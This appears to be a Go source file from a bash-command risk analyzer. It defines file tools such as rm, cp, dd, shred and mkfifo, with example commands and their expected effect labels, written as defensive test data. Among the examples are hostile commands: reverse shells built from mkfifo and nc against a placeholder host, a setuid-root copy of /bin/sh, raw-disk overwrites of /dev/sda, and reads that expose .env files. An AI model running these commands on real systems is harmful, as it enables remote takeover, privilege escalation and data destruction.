package files

import (
	"github.com/bashrisk/bashrisk/analyzer/effect"
	cmd "github.com/bashrisk/bashrisk/analyzer/internal/command"
)

var fileTools = []spec{
	{
		Names: "rm grm", Style: cmd.OnBSD, Sets: cmd.NeedsFiles, Handler: runRemove,
		About: &cmd.About{Marks: []cmd.Mark{{Options: "-P", Is: effect.Erases}}},
		Options: []option{
			{Names: "-r -R --recursive", Sets: cmd.Recursive},
			{Names: "-f --force -i -I --interactive -d --dir -v --verbose -P -W"},
			{Names: "--one-file-system -x", Sets: cmd.OneVolume},
			{Names: "--no-preserve-root --preserve-root"},
		},
		Examples: []example{
			{Run: "rm -f a b", Want: "delete a; delete b"},
			{Run: "rm a --recur", Want: "delete a [recursive]"},
			{Run: "rm -- -r", Want: "delete -r"},
			{Run: "echo a | xargs rm -i; rm -fi b < /dev/null", Want: "may delete a; may delete b"},
			{Run: "echo a | xargs rm -if; yes | rm -i b", Want: "delete a; delete b"},
			{Run: "rm --interactive=never a < /dev/null", Want: "delete a"},
			{Run: "rm --help", Want: ""},
		},
	},
	{
		Names: "cp gcp", Style: cmd.OnBSD | cmd.LastIsTarget, Handler: runCopy,
		Options: []option{
			{Names: "-r -R --recursive -a --archive", Sets: cmd.Recursive},
			{Names: "-n --no-clobber", Sets: cmd.KeepsExisting},
			{Names: "-t --target-directory", Value: cmd.Text, Sets: cmd.NeedsFiles},
			{Names: "-S --suffix --no-preserve --sparse", Value: cmd.Text},
			{Names: "-T --no-target-directory -s --symbolic-link -l --link"},
			{Names: "-f --force -i --interactive -p --preserve -v --verbose -u --update -b --backup -d -H -c -X -Z"},
			{Names: "-L --dereference -P --no-dereference -x --one-file-system --reflink --context"}, {Names: "--parents", Sets: cmd.KeepsPath},
			{Names: "--remove-destination --strip-trailing-slashes --attributes-only --copy-contents"},
		},
		Examples: []example{
			{Run: "cp a b", Want: "read a; write b"},
			{Run: "cp -t /etc a", Want: "read a; write /etc/a"},
			{Run: "cp -s a b; cp -l a c", Want: "write b; write c"},
			{Run: "cp -b a b", Want: "may move b; may write b~; read a; write b"},
			{Run: "cp --backup=numbered a b", Want: "may move b; may create b.~…~; read a; write b"},
			{Run: "cp --backup=off a b", Want: "read a; write b"},
			{Run: "echo a | xargs -I% cp -if % b", Want: "may read a; may write b"},
			{Run: "cp a ~", Want: "read a; write ~/a"},
			{Run: "cp -n a b c", Want: "read a; create c/a; read b; create c/b"},
			{Run: "cp .env /tmp/x; cat /tmp/x", Want: "read .env; write /tmp/x; read /tmp/x; expose .env"},
		},
	},
	{
		Names: "mv gmv", Style: cmd.OnBSD | cmd.LastIsTarget, Sets: cmd.Recursive, FileTraits: effect.Renamed, Handler: runMove,
		Options: []option{
			{Names: "-n --no-clobber", Sets: cmd.KeepsExisting},
			{Names: "-t --target-directory", Value: cmd.Text, Sets: cmd.NeedsFiles},
			{Names: "-S --suffix", Value: cmd.Text},
			{Names: "-T --no-target-directory"},
			{Names: "-f --force -i --interactive -v --verbose -u --update -b --backup -h -Z --context"},
			{Names: "--strip-trailing-slashes"},
		},
		Examples: []example{
			{Run: "mv a b", Want: "move a [recursive]; write b"},
			{Run: "mv -S .old a b", Want: "may move b; may write b.old; move a [recursive]; write b"},
			{Run: "mv -i a b < /dev/null", Want: "may move a [recursive]; may write b"},
			{Run: "mv a /tmp", Want: "move a [recursive]; write /tmp/a"},
			{Run: "mv a /dev/null", Want: "delete a [recursive]"},
		},
	},
	{
		Names: "ln gln", Style: cmd.OnBSD | cmd.LastIsTarget, Handler: runLink,
		Is: effect.MakesLinks,
		Options: []option{
			{Names: "-t --target-directory -S --suffix", Value: cmd.Text},
			{Names: "-f --force -T --no-target-directory -s --symbolic"},
			{Names: "-n -h --no-dereference -r --relative -v --verbose -i --interactive -b --backup -d -F --directory"},
			{Names: "-L --logical -P --physical"},
		},
		Examples: []example{
			{Run: "ln -s a b", Want: "create b"},
			{Run: "ln -sf /opt/tool /usr/bin", Want: "write /usr/bin/tool"},
			{Run: "ln -s /etc e; rm e/hosts; rm e", Want: "create e; delete /etc/hosts; delete e"},
		},
	},
	{
		Names: "mkdir", Style: cmd.OnBSD, Sets: cmd.NeedsFiles, Handler: runMkdir,
		Is:      effect.MakesFolders,
		Options: []option{{Names: "-m --mode", Value: cmd.Text}, {Names: "-p --parents -v --verbose -Z --context"}},
		Examples: []example{
			{Run: "mkdir -p -m 700 a/b", Want: "create a/b"},
			{Run: "mkdir d && cp a d", Want: "create d; read a; write d/a"},
		},
	},
	{
		Names: "mktemp gmktemp", Handler: runMktemp,
		Options: []option{
			{Names: "-p --suffix", Value: cmd.Text},
			{Names: "--tmpdir", Value: cmd.Text, Attached: true},
			{Names: "-u --dry-run", Sets: cmd.DryRun},
			{Names: "-d --directory -q --quiet -t"},
		},
		Examples: []example{
			{Run: `d=$(mktemp -d) && rm -r "$d"`, Want: "create /tmp/tmp.XXXXXXXXXX; delete /tmp/tmp.XXXXXXXXXX [recursive]"},
			{Run: "mktemp -p out a.XXX", Want: "create out/a.XXXXXXXXXX"},
			{Run: "mktemp -t a.XXX", Want: "create /tmp/a.XXXXXXXXXX"},
		},
	},
	{
		Names: "cat gcat", Operands: cmd.Reads, Output: cmd.Copies, Style: cmd.OnBSD | cmd.AnyOptions,
		Is:       effect.Concatenates,
		Examples: []example{{Run: "cat a - b", Want: "read a; read b"}, {Run: "cat .env", Want: "read .env; expose .env"}},
	},
	{
		Names: "rmdir grmdir", Style: cmd.OnBSD, Sets: cmd.NeedsFiles, FileTraits: effect.OnlyEmpty, Handler: runRmdir,
		Options: []option{{Names: "-p --parents -v --verbose --ignore-fail-on-non-empty"}},
		Examples: []example{
			{Run: "rmdir -p a/b", Want: "delete a/b"},
			{Run: "rmdir ~/*", Want: "delete some of ~/*"},
		},
	},
	{
		Names: "unlink", Sets: cmd.NeedsFiles, Operands: cmd.Deletes, Output: cmd.Nothing,
		Examples: []example{{Run: "unlink /etc/hosts", Want: "delete /etc/hosts"}},
	},
	{
		Names: "link", First: cmd.Text, Operands: cmd.Creates, Output: cmd.Nothing,
		Examples: []example{{Run: "link a b", Want: "create b"}},
	},
	{
		Names: "touch gtouch", Style: cmd.OnBSD, Sets: cmd.NeedsFiles, Handler: runTouch,
		Is: effect.MakesFiles,
		Options: []option{
			{Names: "-d --date -r --reference -t --time -A", Value: cmd.Text},
			{Names: "-c --no-create", Sets: cmd.DryRun},
			{Names: "-a -m -f -h --no-dereference"},
		},
		Examples: []example{{Run: "touch -d yesterday -r a b", Want: "create b"}, {Run: "touch -c a", Want: ""}},
	},
	{
		Names: "install ginstall", Style: cmd.OnBSD | cmd.LastIsTarget, Handler: runInstall,
		Options: []option{
			{Names: "-m --mode -o --owner -g --group -t --target-directory -S --suffix -B -f --strip-program", Value: cmd.Text},
			{Names: "-d --directory -T --no-target-directory -U"},
			{Names: "-D -b --backup -c -C --compare -p --preserve-timestamps -s --strip -v --verbose -Z --context --preserve-context"},
		},
		Examples: []example{
			{Run: "install -Dm755 tool /usr/local/bin", Want: "read tool; write /usr/local/bin/tool"},
			{Run: "install -d -m 700 a b", Want: "create a; create b"},
			{Run: "install -s --strip-program llvm-strip a b", Want: "opaque install; read a; write b"},
			{Run: "install -m 4755 -o root /bin/sh /tmp/s", Want: "read /bin/sh; write /tmp/s; chmod /tmp/s [everything setuid]; chown /tmp/s"},
		},
	},
	{
		Names: "truncate gtruncate", Style: cmd.OnBSD, Handler: runTruncate,
		Options: []option{{Names: "-s --size -r --reference", Value: cmd.Text}, {Names: "-c --no-create -o --io-blocks"}},
		Examples: []example{
			{Run: "truncate -s 0 /var/log/syslog", Want: "write /var/log/syslog"},
			{Run: "truncate -s -1 a", Want: "write a"},
			{Run: "truncate -s +1M a", Want: "append a"},
		},
	},
	{
		Names: "fallocate", Handler: runFallocate,
		Options: []option{
			{Names: "-l --length -o --offset", Value: cmd.Text},
			{Names: "-c --collapse-range -i --insert-range -p --punch-hole -z --zero-range -d --dig-holes", Sets: cmd.InPlace},
			{Names: "-n --keep-size -v --verbose -x --posix"},
		},
		Examples: []example{
			{Run: "fallocate -l 1G a.img", Want: "create a.img"},
			{Run: "fallocate -d a.img", Want: "write a.img [edits]"},
			{Run: "fallocate -l 2T a.img", Want: "create a.img; exhaust the disk space of a.img"},
			{Run: "fallocate -p -o 0 -l 4096 a.img", Want: "write a.img [edits]"},
		},
	},
	{
		Names: "shred gshred", Sets: cmd.NeedsFiles, Is: effect.Erases, Handler: runShred,
		Options: []option{
			{Names: "-n --iterations -s --size --random-source", Value: cmd.Text},
			{Names: "-u --remove", Sets: cmd.Consumes},
			{Names: "-f --force -v --verbose -x --exact -z --zero"},
		},
		Examples: []example{
			{Run: "shred -n 3 -zu a", Want: "write a; delete a"},
			{Run: "shred /dev/sda", Want: "write-device /dev/sda"},
		},
	},
	{
		Names: "srm", Is: effect.Erases, Operands: cmd.Deletes, Output: cmd.Nothing, Style: cmd.AnyOptions,
		Options:  []option{{Names: "-r -R --recursive", Sets: cmd.Recursive}},
		Examples: []example{{Run: "srm -rfz a", Want: "delete a [recursive]"}},
	},
	{
		Names: "trash trash-put", Style: cmd.AnyOptions, Sets: cmd.Recursive, Handler: runTrash,
		Options:  []option{{Names: "--trash-dir", Value: cmd.Text}},
		Examples: []example{{Run: "trash -v a", Want: "move a [recursive]"}},
	},
	{
		Names: "dd gdd dcfldd", Handler: runDd,
		Examples: []example{
			{Run: "dd if=/dev/zero of=a.img bs=1k count=64", Want: "write a.img"},
			{Run: "dd if=/dev/zero of=a.img bs=1G count=500", Want: "write a.img; exhaust the disk space of a.img"},
			{Run: "dd if=/dev/zero of=a.img", Want: "write a.img; exhaust the disk space of a.img"},
			{Run: "dd if=/dev/zero of=/dev/null", Want: ""},
			{Run: "dd of=/dev/sda if=a.iso", Want: "read a.iso; write-device /dev/sda"},
			{Run: "dd if=/dev/sda of=mbr bs=512 count=1", Want: "read /dev/sda; write mbr"},
			{Run: "dd if=a of=~/b", Want: "read a; write ~/b"},
			{Run: "dd if=a of=b seek=2 conv=notrunc", Want: "read a; write b [edits]"},
			{Run: "dd if=a of=b oflag=append conv=notrunc", Want: "read a; append b"},
			{Run: "dd if=.env", Want: "read .env; expose .env"},
		},
	},
	{
		Names: "tee gtee", Style: cmd.OnBSD, Is: effect.PassesOn, FileTraits: effect.Streamed, Handler: runTee,
		Options: []option{{Names: "-a --append", Sets: cmd.Appending}, {Names: "-i --ignore-interrupts -p --output-error"}},
		Examples: []example{
			{Run: "echo a | tee b c", Want: "write b; write c"},
			{Run: "echo a | tee -a /etc/hosts", Want: "append /etc/hosts"},
			{Run: "echo 'rm a' | tee log | sh", Want: "write log; delete a"},
		},
	},
	{
		Names: "sponge", Operands: cmd.Writes, Output: cmd.Copies,
		Options:  []option{{Names: "-a", Sets: cmd.Appending}},
		Examples: []example{{Run: "sort a | sponge a", Want: "read a; write a"}},
	},
	{
		Names: "split gsplit", Handler: runSplit,
		Options: []option{
			{Names: "-a --suffix-length --additional-suffix -b --bytes -C --line-bytes -l --lines -n --number", Value: cmd.Text},
			{Names: "-t --separator -p --filter", Value: cmd.Text},
			{Names: "-NUM -c -d --numeric-suffixes -x --hex-suffixes -e --elide-empty-files -u --unbuffered --verbose"},
		},
		Examples: []example{
			{Run: "split -l 100 a /tmp/part-", Want: "read a; write /tmp/part-…"},
			{Run: "split --filter='rm b' a", Want: "read a; delete b"},
		},
	},
	{
		Names: "csplit gcsplit", Handler: runCsplit,
		Options: []option{
			{Names: "-f --prefix -b --suffix-format -n --digits", Value: cmd.Text},
			{Names: "-k --keep-files --suppress-matched -s --quiet --silent -z --elide-empty-files"},
		},
		Examples: []example{{Run: "csplit -f out/p a /^#/ '{*}'", Want: "read a; write out/p…"}},
	},
	{
		Names: "mkfifo", Handler: runMkfifo,
		Options: []option{{Names: "-m --mode", Value: cmd.Text}, {Names: "-Z --context"}},
		Examples: []example{
			{Run: "mkfifo -m 600 /tmp/p; cat /tmp/p > /tmp/p", Want: "create /tmp/p"},
			{Run: "mkfifo p; cat p | sh -i 2>&1 | nc h.test 1 > p", Want: "create p; connect h.test; remote-shell h.test"},
			{Run: "mkfifo p; nc h.test 1 < p | sh > p", Want: "create p; connect h.test; remote-shell h.test"},
		},
	},
	{
		Names: "mknod", Handler: runMknod,
		Options:  []option{{Names: "-m --mode", Value: cmd.Text}, {Names: "-Z --context"}},
		Examples: []example{{Run: "mknod /tmp/p p", Want: "create /tmp/p"}},
	},
	{
		Names: "rename prename file-rename rename.ul", Handler: runRename,
		Options: []option{
			{Names: "-n --no-act --nono --dry-run --just-print", Sets: cmd.DryRun},
			{Names: "-e -E", Value: cmd.Text, Sets: cmd.NoFirst},
			{Names: "-v --verbose -f --force -s --symlink -a --all -l --last -o --no-overwrite -i --interactive -0 --null"},
			{Names: "-d --filename --nopath --nofullpath --path --fullpath -u --unicode"},
		},
		Examples: []example{
			{Run: "rename 's/a/b/' src/a.c", Want: "move src/a.c; create src/its new name"},
			{Run: "rename .htm .html ~/*", Want: "move some of ~/*; create ~/its new name"},
			{Run: "rename -n 's/a/b/' *", Want: ""},
		},
	},
	{
		Names: "sync", Style: cmd.AnyOptions | cmd.Infallible, Output: cmd.Nothing,
		Examples: []example{{Run: "sync -f a", Want: ""}},
	},
	{
		Names: "ditto", Style: cmd.AnyOptions, Sets: cmd.Recursive, Handler: runDitto,
		Options: []option{{Names: "--arch --bom --zlibCompressionLevel", Value: cmd.Text}, {Names: "-c"}},
		Examples: []example{
			{Run: "ditto a b", Want: "read a [recursive]; write b/…"},
			{Run: "ditto -ck a a.zip", Want: "read a [recursive]; write a.zip"},
		},
	},
	{
		Names: "dos2unix unix2dos mac2unix unix2mac", Sets: cmd.NeedsFiles, Style: cmd.AnyOptions, Handler: runDos2unix,
		Options: []option{
			{Names: "-c --convmode -D --display-enc", Value: cmd.Text},
			{Names: "-i --info", Value: cmd.Text, Attached: true, Sets: cmd.Summary},
			{Names: "-n --newfile -O --to-stdout -iso"},
			{Names: "-L --license", Sets: cmd.Informs},
		},
		Examples: []example{
			{Run: "dos2unix -k -iso a", Want: "write a [edits]"},
			{Run: "dos2unix -n a b", Want: "read a; write b"},
			{Run: "dos2unix -ic a", Want: "read a"},
		},
	},
}
